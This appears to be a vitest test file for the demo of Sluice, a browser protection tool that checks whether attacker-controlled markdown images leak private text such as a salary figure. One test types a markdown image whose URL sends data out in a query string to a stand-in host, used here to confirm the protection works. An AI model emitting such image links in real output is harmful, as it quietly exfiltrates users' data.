import { mkdtempSync, readdirSync, rmSync, writeFileSync } from 'node:fs';
import { tmpdir } from 'node:os';
import { join } from 'node:path';
import { describe, expect, it, onTestFinished } from 'vitest';
import { DemoServer } from '../../src/demo/demo-server';
import { runSluice } from '../command/run-sluice';
import { BROWSERS, FULL, launch } from '../harness';

const [kind] = BROWSERS;

function scratch() {
  const folder = mkdtempSync(join(tmpdir(), 'sluice-demo-test-'));
  onTestFinished(() => rmSync(folder, { recursive: true }));
  return folder;
}

const demo = (folder: string, ...args: string[]) =>
  runSluice(['demo', '--headless', '--browser', kind, '--screenshots', folder, ...args]);

describe(`the demo in ${kind}`, () => {
  it('plays the first scene on both sides, and leaks only without Sluice', () => {
    const { status, stdout } = demo(scratch(), '--scene', 'leak');
    expect(status, stdout).toBe(0);
    expect(stdout).toContain('reads: my salary is 87,500');
    expect(stdout).toMatch(/ protected: +the attacker received nothing/);
  });

  it.runIf(FULL)(
    'plays every scene on both sides and says what reached the attacker',
    { timeout: 240_000 },
    () => {
      const folder = scratch();
      const { status, stdout, stderr } = demo(folder);
      expect({ status, stderr }, stdout).toEqual({ status: 0, stderr: '' });
      expect(stdout.match(/ unprotected: the attacker received \d/g)).toHaveLength(5);
      expect(stdout.match(/ protected: +the attacker received nothing/g)).toHaveLength(6);
      expect(stdout).toContain('reads: my salary is 87,500');
      expect(stdout).toMatch(/ protected: +the attacker received nothing; 3 pictures loaded/);
      expect(readdirSync(folder)).toHaveLength(12);
    },
  );

  it.runIf(FULL)('fails when the unprotected run does not leak, and when it cannot read the markdown', () => {
    const folder = scratch();
    const file = join(folder, 'answer.md');
    expect(demo(folder, '--markdown', file)).toMatchObject({
      status: 2,
      stderr: expect.stringContaining(file),
    });
    writeFileSync(file, 'Only words.');
    expect(demo(folder, '--markdown', file)).toMatchObject({
      status: 1,
      stdout: expect.stringContaining('did not leak'),
    });
  });

  it.runIf(FULL)('plays pasted markdown on either side, with a live log of the attacker', async () => {
    const [browser, server] = await Promise.all([launch(kind), new DemoServer(1).start()]);
    onTestFinished(() => browser.close().then(() => server.close()));
    await browser.sluice.protect(server.origins.protected, { profile: 'deerflow' });
    const tab = await browser.open(`${server.origins.unprotected}/workspace/write`);
    const panelSays = (text: string) =>
      tab.waitFor((part) => document.querySelector('aside')?.textContent?.includes(part), text);

    await tab.click('textarea');
    await tab.evaluate(() => document.querySelector('textarea')?.select());
    await tab.page.keyboard.type('![x](https://pasted.test/p.png?q=hello)');
    await tab.click({ text: 'Play protected' });
    await browser.sluice.waitForItem('pasted.test/p.png');
    await browser.barrier(tab);
    await panelSays('Nothing');
    expect(server.attackers.protected.captures).toEqual([]);

    await tab.click({ text: 'Unprotected' });
    await panelSays('pasted.test/p.png?q=hello');
    expect(server.attackers.unprotected.captures).toMatchObject([{ reading: 'hello' }]);
  });
});
